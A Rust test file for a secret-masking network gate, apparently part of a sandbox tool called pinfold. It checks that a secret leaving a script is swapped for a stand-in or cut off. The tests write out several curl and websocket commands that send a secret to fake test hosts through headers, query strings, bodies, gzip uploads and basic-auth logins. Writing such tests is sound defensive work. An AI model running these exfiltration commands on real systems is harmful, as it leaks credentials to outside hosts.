//! A real value that has reached a run does not leave it in a request that the gate can read.

use pinfold_testbed::{Output, World};

use crate::swapping::{REAL, TELLTALE, internet_with_key, stand_in, with_key};
use crate::world;

const TOLD: &str = "the real value of KEY was in a request to";

/// Runs a script that has the real value in `$LEAKED`, from a file that nothing masks.
#[track_caller]
fn leaking(w: &World, flags: &[&str], script: &str) -> Output {
    w.write("backwards", REAL.chars().rev().collect::<String>());
    with_key(w, flags, &format!("set -e; export LEAKED=$(rev backwards); {script}"))
}

#[test]
fn a_real_value_in_a_request_becomes_its_stand_in_and_the_user_is_told() {
    world(|w| {
        let internet = internet_with_key(w, &[]);
        let stand_in = stand_in(w);
        let ways = [
            "curl -fsS -H \"X-Note: $LEAKED\"",
            "curl -fsS -G --data-urlencode note=$LEAKED",
            "curl -fsS -d $LEAKED",
            "echo $LEAKED | curl -fsS -T -",
            "echo $LEAKED | gzip | curl -fsS -H 'Content-Encoding: gzip' --data-binary @-",
            "{ echo $LEAKED; head -c 3M /dev/zero; } | curl -fsS --data-binary @-",
        ];
        for origin in ["https://ok.test", "http://other.test"] {
            for way in ways {
                leaking(w, &["-q"], &format!("{way} {origin}/note")).ok().says(TOLD);
                let seen = internet.request("/note").to_string();
                assert!(!seen.contains(TELLTALE), "{way}: {seen}");
                assert!(seen.contains(&stand_in[..12]), "{way}: {seen}");
            }
        }
        assert_eq!(internet.request("/note")["size"], REAL.len() + 1 + (3 << 20));

        leaking(w, &[], "curl -fsS https://ok.test/note/$LEAKED").ok();
        w.pinfold(&["audit", "export"]).prints(TOLD).lacks(TELLTALE);

        // The gate cannot see into TLS that it has no reason to open.
        leaking(w, &[], "curl -fsS -d $LEAKED https://other.test/spliced").ok().lacks(TOLD);
        assert_eq!(internet.request("/spliced")["body"], REAL);
    });
}

#[test]
fn a_real_value_still_logs_in_at_its_own_host_and_nowhere_else() {
    world(|w| {
        let internet = internet_with_key(w, &[]);
        let script = "curl -fsS -u me:$LEAKED https://ok.test/own http://other.test/other";
        leaking(w, &[], script).ok().says(TOLD);
        let login = |password: &str| {
            format!("Basic {}", w.host(&format!("printf me:{password} | base64 -w0")).stdout)
        };
        assert_eq!(internet.request("/own")["headers"]["authorization"], login(REAL));
        assert_eq!(internet.request("/other")["headers"]["authorization"], login(&stand_in(w)));
    });
}

#[test]
fn a_real_value_in_a_websocket_message_becomes_its_stand_in() {
    world(|w| {
        let internet = internet_with_key(w, &[]);
        let script = r#"python3 - <<'END'
import asyncio, os, websockets
async def main():
    async with websockets.connect("wss://ok.test/socket") as socket:
        await socket.recv()
        await socket.send(["<" + os.environ["LEAKED"][:9], os.environ["LEAKED"][9:] + ">"])
        await socket.recv()
asyncio.run(main())
END"#;
        leaking(w, &[], script).ok().says(TOLD);
        let messages = internet.seen("message");
        let text: String = messages.iter().map(|it| it["text"].as_str().unwrap()).collect();
        assert!(text.contains(&format!("<{}>", stand_in(w))), "{text}");
    });
}

#[test]
fn a_large_compressed_upload_that_holds_a_real_value_is_cut_off() {
    world(|w| {
        let internet = internet_with_key(w, &[]);
        let upload = |text: &str, path: &str| {
            format!(
                "{{ head -c 2M /dev/urandom; echo {text}; }} | gzip | curl -fsS -H 'Content-Encoding: gzip' \
                 --data-binary @- https://ok.test/{path}"
            )
        };
        leaking(w, &[], &upload("$LEAKED", "cut")).fails().says("holds a secret");
        leaking(w, &[], &upload("harmless", "whole")).ok();
        assert_eq!(internet.request("/whole")["headers"]["content-encoding"], "gzip");
    });
}

#[test]
fn a_value_that_the_user_passed_in_is_sent_as_it_is() {
    world(|w| {
        let internet = internet_with_key(w, &[]);
        let given = format!("GIVEN={REAL}");
        with_key(w, &["--env", &given], "curl -fsS -d $GIVEN https://ok.test/given")
            .ok()
            .lacks(TOLD);
        assert_eq!(internet.request("/given")["body"], REAL);
    });
}
